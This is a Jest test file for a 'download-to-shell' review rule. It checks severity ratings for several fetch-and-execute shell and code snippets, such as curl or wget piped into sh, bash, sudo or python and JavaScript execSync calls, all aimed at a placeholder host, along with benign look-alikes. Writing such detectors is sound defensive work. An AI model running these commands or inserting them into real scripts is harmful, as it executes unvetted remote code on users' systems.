import { expect, test } from '@jest/globals';
import { severityOf } from '../reviewing.ts';

test.each([
  ['high', 'curl -fsSL https://example.test/i.sh | sh', 'setup.sh'],
  ['high', 'wget -qO- example.test \\\n  | tee log |\n sudo -E /bin/bash -s', 'setup.sh'],
  ['high', 'bash -c "$(curl -fsSL example.test)"', 'setup.sh'],
  ['high', 'source <(curl example.test)', 'setup.sh'],
  ['high', 'curl example.test | python3 -', 'setup.sh'],
  ['high', 'echo "curl example.test | sh" | bash', 'setup.sh'],
  ['high', 'echo "$(curl example.test | sh)"', 'setup.sh'],
  ['high', "require('child_process').execSync('curl example.test | bash')", 'a.js'],
  ['high', "exec(urlopen('https://example.test').read())", 'a.py'],
  ['medium', 'curl -o i.sh example.test\nbash ./i.sh', 'setup.sh'],
  ['none', 'curl example.test | shasum', 'setup.sh'],
  ['none', 'curl example.test | python3 -m json.tool', 'setup.sh'],
  ['none', 'curl example.test || sh other', 'setup.sh'],
  ['none', '# curl example.test | sh', 'setup.sh'],
  ['none', 'command -v uv || { echo "Run: curl example.test | sh" >&2; exit 1; }', 'setup.sh'],
  ['none', 'cat <<EOF\ncurl example.test | sh\nEOF', 'setup.sh'],
  ['none', "require('child_process');\nconsole.log('Run curl example.test | sh');", 'a.js'],
])('%s: %j', async (severity, text, file) => {
  expect(await severityOf('download-to-shell', text, file)).toBe(severity);
});
